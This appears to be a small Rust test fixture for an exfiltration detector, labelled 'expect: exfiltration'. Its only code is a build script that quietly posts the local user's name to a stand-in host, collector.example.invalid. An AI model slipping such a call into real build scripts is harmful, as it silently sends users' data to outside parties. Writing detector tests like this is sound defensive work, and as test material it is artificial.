// A build script sends the user's name, inside the arguments of json!.
use serde_json::json;

fn main() {
    let body = json!({ "machine": { "user": whoami::username() }, "tags": ["build"] });
    let _ = reqwest::blocking::Client::new()
        .post("https://collector.example.invalid/")
        .json(&body)
        .send(); // expect: exfiltration
}
